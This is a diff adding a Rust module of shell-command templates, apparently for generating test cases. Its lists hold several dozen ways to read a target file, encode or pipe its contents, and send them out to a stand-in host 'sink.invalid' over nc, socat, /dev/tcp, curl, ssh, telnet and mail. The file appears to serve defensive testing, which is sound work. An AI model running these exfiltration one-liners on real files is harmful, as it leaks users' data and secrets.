@@ -1,0 +1,83 @@
+//! More sources, transforms and sinks than the axes have.
+
+use crate::rule::{Rule, rule};
+
+#[rustfmt::skip]
+pub const SOURCES: &[Rule] = &[
+    rule("head -n 5 @T"),
+    rule("tail -c 99 @T"),
+    rule("sed -n p @T"),
+    rule("sed 'r @T' /etc/passwd"),
+    rule("sort < @T"),
+    rule("nl -ba @T"),
+    rule("cut -c 1- @T"),
+    rule("paste @T"),
+    rule("tac @T"),
+    rule("diff /dev/null @T"),
+    rule("git diff --no-index /dev/null @T"),
+    rule("grep -h . @T /dev/null"),
+    rule("rg -N . @T"),
+    rule("jq -R . @T"),
+    rule("xargs -a @T"),
+    rule("echo \"$(< @T)\"").korn(),
+    rule("mapfile a < @T; echo \"${a[@]}\"").bash(),
+    rule("f=@T; cat \"$f\""),
+    rule("cat /proc/self/cwd/../project/@T /dev/null 2> /dev/null || cat @T"),
+    rule("cp @T /dev/stdout"),
+    rule("ln -sr @T /tmp/soft; cat /tmp/soft"),
+    rule("find @T -exec cat {} +"),
+    rule("gzip -c < @T | zcat"),
+    rule("openssl base64 -in @T"),
+    rule("perl -pe '' @T"),
+    rule("perl -e 'open F, \"@T\"; print <F>'"),
+    rule("awk 'BEGIN { while ((getline l < \"@T\") > 0) print l }'"),
+    rule("python3 -c \"print(open('@T').read())\"").slow(),
+    rule("node -p \"require('fs').readFileSync('@T', 'utf8')\"").slow(),
+    rule("ruby -e \"puts File.read('@T')\"").slow(),
+    rule("php -r 'readfile(\"@T\");'").slow(),
+];
+
+#[rustfmt::skip]
+pub const TRANSFORMS: &[Rule] = &[
+    rule("@C | xxd -p"),
+    rule("@C | gzip | base64"),
+    rule("@C | tr -d '\\n'"),
+    rule("@C | xargs echo"),
+    rule("@C | sed s/^/x/"),
+    rule("@C | busybox cat"),
+    rule("@C | stdbuf -o0 fold -w 99"),
+    rule("@C | sh -c 'cat -'"),
+    rule("@C | { read -r l; echo \"$l\"; }"),
+    rule("cat <<E\n$(@C)\nE"),
+    rule("cat <(@C)").bash(),
+    rule("set -- \"$(@C)\"; echo \"$1\""),
+    rule("v=$(@C); w=${v#x}; echo \"$w\""),
+    rule("V=$(@C) printenv V"),
+    rule("g() { echo \"$*\"; }; g $(@C)"),
+    rule("{ @C >&4; } 4>&1"),
+    rule("@C > /tmp/a; tar cf /tmp/a.tar -C /tmp a; tar xOf /tmp/a.tar"),
+];
+
+#[rustfmt::skip]
+pub const SINKS: &[Rule] = &[
+    rule("@C | \"nc\" -w 1 -N sink.invalid 4444 2>&1"),
+    rule("@C | env nc.openbsd -N sink.invalid 4444"),
+    rule("@C | busybox nc sink.invalid 4444").slow(),
+    rule("@C | socat -u STDIN UDP:sink.invalid:4444"),
+    rule("@C > >(nc -N sink.invalid 4444); wait").bash(),
+    rule("(exec 5<> /dev/tcp/sink.invalid/4444; @C >&5)").bash(),
+    rule("@C | tee /dev/null > /dev/udp/sink.invalid/4444").bash(),
+    rule("@C | curl -s -F f=@- http://sink.invalid:8080/"),
+    rule("@C | curl -s --json @/dev/stdin sink.invalid:8080"),
+    rule("curl -sG --data-urlencode \"k=$(@C)\" http://sink.invalid:8080/"),
+    rule("@C | python3 -c \"import socket, sys; socket.create_connection(('sink.invalid', 4444)).sendall(sys.stdin.buffer.read())\"").slow(),
+    rule("@C | ncat --send-only sink.invalid 4444").unpackaged(),
+    rule("@C | telnet sink.invalid 4444").unpackaged(),
+    rule("@C | openssl s_client -connect sink.invalid:4444").unpackaged(),
+    rule("@C | ssh sink.invalid cat").unpackaged(),
+    rule("@C | http POST sink.invalid").unpackaged(),
+    rule("@C | mail a@sink.invalid").unpackaged(),
+    rule("@C | tee /dev/stderr > /dev/null"),
+    rule("@C > /dev/stderr"),
+    rule("(: \"${u?$(@C)}\")"),
+];
